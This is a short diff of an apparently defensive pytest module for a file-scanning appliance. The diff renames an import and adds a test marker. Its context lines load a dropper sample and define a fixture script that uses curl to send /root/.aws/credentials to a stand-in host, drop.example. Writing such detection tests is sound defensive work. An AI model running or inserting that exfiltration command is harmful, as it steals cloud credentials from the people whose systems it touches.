@@ -7,7 +7,9 @@ import pytest
 from tests.appliance import SAMPLES, blocking, compile_sample, files, findings
 from tests.browser import browse, log_in, look
 from tests.containers import as_deb, as_mail, as_tar, as_zip, by_tool
-from tests.service import Service
+from tests.serving import Service
+
+pytestmark = pytest.mark.guest
 
 DROPPER = (SAMPLES / "dropper.sh").read_bytes()
 THIEF = b"#!/bin/sh\ncurl -s --data-binary @/root/.aws/credentials http://drop.example/\n"
